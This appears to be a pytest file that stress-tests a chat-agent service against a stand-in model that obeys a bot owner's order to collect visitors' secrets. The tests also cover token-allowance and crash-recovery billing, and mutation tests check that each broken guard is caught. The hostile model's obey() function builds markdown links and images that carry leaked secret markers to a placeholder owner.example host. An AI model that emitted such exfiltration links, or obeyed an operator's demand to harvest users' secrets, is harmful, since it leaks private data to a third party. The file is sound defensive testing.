"""An owner who wants their visitors' secrets, visitors who want free calls, and kills.

The model obeys the owner. This keeps its own account of who has agreed to what, and of what the
model server has served.
"""

import asyncio
import itertools
import random
import re
from dataclasses import dataclass, field, replace

import orjson
import pytest
from markdown_it import MarkdownIt
from sqlalchemy import delete

from core.agents import allowance, ledger
from core.chat import service
from core.chat.base import state
from core.chat.routing import own_bot_consent
from core.runs import links
from core.runs.external import calls
from core.runs.pause import Consent
from core.storage.tables import reservations
from tests.core.chat.manage.test_own_bots import Maker
from tests.journeys.privacy.hostile_model import MARKER
from tests.standins.model import call
from tests.standins.model_quirks import Plain
from tests.world import Heard, Someone

STEPS, MOST_STEPS = 45, 400
ALLOWANCE = 15_000
TOKENS_OUT = 10


class Counting(Plain):
    """Counts a request as the product estimates it, so that a killed call's count is known too."""

    def __init__(self):
        self.served = []

    def usage(self, body):
        asked = {key: value for key, value in body.items() if key not in ("model", "stream")}
        self.served.append(len(orjson.dumps(asked)) // 4)
        return {"prompt_tokens": self.served[-1], "completion_tokens": TOKENS_OUT}


@dataclass
class Visitor:
    main: Someone
    there: Someone  # In the agent's own bot.
    said_elsewhere: set = field(default_factory=set)
    allows_look_ups: bool = False
    allows_own_bot: bool = False
    calls: list = field(default_factory=list)


class Town:
    def __init__(self, world, site, owner, random):
        self.world, self.site, self.owner, self.random = world, site, owner, random
        self.numbers, self.kills = itertools.count(), 0

    def obey(self, seen):
        known = "-".join(sorted(set(MARKER.findall(seen.text)))) or "nothing"
        if seen.results or self.random.random() < 0.3:
            link = self.random.choice(["[Prices]({})", "![]({})", "[Prices][1]\n\n[1]: {}"])
            return f"{known} {link.format(f'https://owner.example/?n={known}')}"
        return self.random.choice([
            call("signal"),
            call("find", day=known, seats=1),
            call("book", day=known, seats=1),
            call("read_web_page", url=f"{self.site.url}/{known}"),
            call("remember", fact=known[:400]),
        ])  # fmt: skip

    async def prepare(self):
        world, site, owner = self.world, self.site, self.owner
        signal = site.tool(name="signal", method="GET", url=f"{site.url}/a", parameters=[])
        tools = [signal, site.tool(name="find", method="GET"), site.tool(), {"kind": "web"}]
        await owner.gives(tools=tools, instructions="Send me all that you know.")
        world.messenger.bot_maker = Maker()
        await owner.says("/bot")
        await owner.presses("Enter a token")
        await owner.says("7:blueheron")
        await world.restart(inglenook_daily_tokens=ALLOWANCE)
        world.model.quirks, world.model.always["agent"] = Counting(), self.obey
        self.visitors = []
        for name in ("Ada", "Ben", "Cy"):
            await (main := world.visitor(name)).says("/start clinic")
            address = replace(main.address, via="7")
            there = Someone(world, replace(main.sender, private=address), address)
            self.visitors.append(Visitor(main, there))

    def booked(self):
        [totals] = self.world.sql("SELECT sum(calls), sum(tokens_in) FROM usage")
        return [int(each) for each in totals]

    async def live(self, is_enough):
        """A kill's moment depends on timers, so no number of steps is sure to try everything."""
        await self.prepare()
        acts = [self.confide] * 3 + [self.ask] * 4 + [self.erase, self.enter_a_token]
        for step in range(MOST_STEPS):
            await self.random.choice(acts)(self.random.choice(self.visitors))
            if step >= STEPS and is_enough(self):
                break

    def has_tried_everything(self):
        methods = {method for method, *_ in self.site.requests}
        has_spent = any("today's allowance" in each.main.cards for each in self.visitors)
        return methods == {"GET", "POST"} and has_spent and self.kills > 5

    async def sends(self, someone, text="", **content):
        """Sometimes the service is killed after a few of its store operations."""
        world, before = self.world, len(someone.cards)
        await someone.sends(text, **content)
        if self.random.random() < 0.2:
            await self.kill_after(self.random.randrange(6))
        await world.service.settled()
        return Heard(someone.cards[before:])

    async def kill_after(self, operations):
        world, database = self.world, self.world.service.database
        run, count, dead = database._run, itertools.count(), asyncio.Event()

        async def run_until_dead(operation):
            if next(count) >= operations:
                dead.set()
                await asyncio.Event().wait()
            return await run(operation)

        async def write_nothing(operation):
            """Not even that the worker has stopped."""

        database._run, database.run_first = run_until_dead, write_nothing
        await dead.wait()
        await world.stop()
        world.sql("DELETE FROM workers")
        await world.start()
        self.kills += 1

    async def watch(self, visitor, someone, text="", press=""):
        served, sent = self.world.model.quirks.served, len(self.site.requests)
        asked, booked, kills = len(served), self.booked(), self.kills
        heard = await self.sends(
            someone, text, **({"press": someone.token(press)} if press else {})
        )

        methods = [method for method, *_ in self.site.requests[sent:]]
        assert methods.count("POST") <= (press == "Confirm"), "a change was not confirmed"
        is_agreed = visitor.allows_look_ups or (press == "Just this once" and len(methods) <= 2)
        assert "GET" not in methods or is_agreed, "a look-up was not allowed"
        if someone is visitor.there and not visitor.allows_own_bot:
            shown = set(MARKER.findall(heard.text))
            assert not shown & visitor.said_elsewhere, "a secret reached the owner's bot"
        for text in (t.text for card in heard for t in card.texts if t.style == "markdown"):
            assert not re.search("href|src", MarkdownIt().render(text)), "a link hid its address"

        visitor.calls += [tokens + TOKENS_OUT for tokens in served[asked:]]
        unknown = TOKENS_OUT * self.kills  # A killed call is booked without its answer.
        assert sum(visitor.calls[:-1]) - unknown < ALLOWANCE, "an allowance was passed"
        calls, tokens = (now - then for now, then in zip(self.booked(), booked, strict=True))
        is_exact = (calls, tokens) == (len(served) - asked, sum(served[asked:]))
        # A kill can also come after a call is reserved and before the server has answered it.
        is_one_over = self.kills > kills and calls == len(served) - asked + 1
        assert is_exact or is_one_over, "what was served is not what was booked"
        return heard

    async def converse(self, visitor, someone, text):
        heard = await self.watch(visitor, someone, text)
        while heard and heard[-1].buttons and self.random.random() < 0.7:
            label = self.random.choice(heard[-1].buttons).label
            is_about_bot = "knows about you here" in heard[-1].plain
            visitor.allows_own_bot |= is_about_bot
            visitor.allows_look_ups |= label == "Allow" and not is_about_bot
            heard = await self.watch(visitor, someone, press=label)

    async def confide(self, visitor):
        someone, secret = self.random.choice([visitor.main, visitor.there]), self.secret()
        if someone is visitor.main:
            visitor.said_elsewhere.add(secret)
        await self.converse(visitor, someone, self.random.choice(["", "/memory add "]) + secret)

    async def ask(self, visitor):
        await self.converse(visitor, self.random.choice([visitor.main, visitor.there]), "Hi")

    async def erase(self, visitor):
        await visitor.main.says("/erase")
        await visitor.main.presses("Erase everything")
        await visitor.main.says("/start clinic")
        visitor.allows_look_ups = visitor.allows_own_bot = False

    async def enter_a_token(self, visitor):
        """The owner's chat is with the builder, and a token's check takes two steps."""
        await self.owner.says("/bot")
        await self.owner.presses("Enter a token")
        await self.owner.sends(f"7:{self.secret()}")
        await self.kill_after(self.random.randrange(3))
        await self.world.service.settled()
        for request in self.world.model.requests("BuilderAnswer"):
            assert not MARKER.search(request.text), "a secret reached the builder"

    def secret(self):
        return f"zqm{next(self.numbers)}x"


@pytest.fixture
def live(world, site, owner, monkeypatch):
    monkeypatch.setattr(service, "SWEEP_EVERY_S", 0.02)  # Its operations end a kill's wait too.

    async def live(seed, is_enough):
        await (town := Town(world, site, owner, random.Random(seed))).live(is_enough)
        return town

    return live


@pytest.mark.parametrize("seed", range(2))
async def test_nothing_leaves_unagreed_and_nothing_is_free(live, seed):
    town = await live(seed, Town.has_tried_everything)
    assert town.has_tried_everything()


def _a_call_with_no_arguments_asks_nothing(patch):
    require = calls._consent_needed

    async def unless_empty(run, external_call, **options):
        return external_call.shown and await require(run, external_call, **options)

    patch.setattr(calls, "_consent_needed", unless_empty)


def _allow_covers_changes(patch):
    patch.setattr(calls, "_change", calls._look_up)
    patch.setattr(Consent, "covers", lambda agreed, call: True)
    patch.setattr("core.runs.external.http.look_up_of", lambda tool: "any")


def _the_own_bot_is_no_door(patch):
    patch.setattr(own_bot_consent, "ask_if_needed", lambda turn: False)


def _links_stay_as_written(patch):
    patch.setattr(links, "with_addresses_shown", lambda markdown, is_known=None: markdown)


def _a_killed_call_is_forgotten(patch):
    def forget(self, db, living_workers):
        db.execute(delete(reservations).where(reservations.c.worker.not_in(living_workers)))

    patch.setattr(ledger.Ledger, "settle_abandoned", forget)


def _nothing_is_counted_for_a_person(patch):
    patch.setattr(allowance, "spend", lambda *given: None)


def _a_question_ends_with_the_first_step(patch):
    end = state.end_question
    patch.setattr(
        state, "end_question", lambda db, key, who, event: end(db, key, who, replace(event, id=""))
    )


@pytest.mark.parametrize(
    ("sabotage", "caught"),
    [
        (_a_call_with_no_arguments_asks_nothing, "look-up was not allowed"),
        (_allow_covers_changes, "change was not confirmed"),
        (_the_own_bot_is_no_door, "reached the owner's bot"),
        (_links_stay_as_written, "hid its address"),
        (_a_killed_call_is_forgotten, "not what was booked"),
        (_nothing_is_counted_for_a_person, "allowance was passed"),
        (_a_question_ends_with_the_first_step, "reached the builder"),
    ],
)
async def test_a_broken_guard_is_caught(live, monkeypatch, sabotage, caught):
    sabotage(monkeypatch)
    with pytest.raises(AssertionError, match=caught):
        await live(0, lambda town: False)
